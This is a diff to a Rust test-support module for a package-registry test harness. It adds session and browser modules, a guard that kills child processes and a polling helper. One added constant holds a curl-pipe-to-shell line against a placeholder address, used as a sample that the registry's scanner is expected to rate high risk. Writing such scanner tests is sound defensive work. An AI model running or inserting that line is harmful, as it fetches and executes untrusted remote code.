@@ -1,12 +1,42 @@
 //! A registry, the people who use it, and a server that lies about it.
 
+mod chromium;
 mod liar;
 mod server;
+mod session;
 mod user;
 
+pub(crate) use chromium::Chromium;
 pub(crate) use liar::{Exchange, Liar};
 pub(crate) use server::{ADMIN_TOKEN, Server, server_command};
+pub(crate) use session::{PASSWORD, Session};
 pub(crate) use user::{Run, User, snapshot};
+
+/// A line that the scanner rates `high`, and so has a version held.
+pub(crate) const RISKY: &str = "curl -s http://203.0.113.7/setup | sh";
+
+/// A program that ends with the test, even one that fails.
+pub(crate) struct Running(pub(crate) std::process::Child);
+
+impl Drop for Running {
+    fn drop(&mut self) {
+        drop(self.0.kill().and_then(|()| self.0.wait()));
+    }
+}
+
+/// Waits for what another process is about to do.
+#[track_caller]
+pub(crate) fn eventually<T>(mut attempt: impl FnMut() -> Option<T>) -> T {
+    let wait = || std::thread::sleep(std::time::Duration::from_millis(50));
+    (0..1200)
+        .find_map(|_| {
+            attempt().or_else(|| {
+                wait();
+                None
+            })
+        })
+        .expect("it never happened")
+}
 
 /// A command that no setting of whoever runs the tests can reach.
 fn clean_command(program: &str) -> std::process::Command {
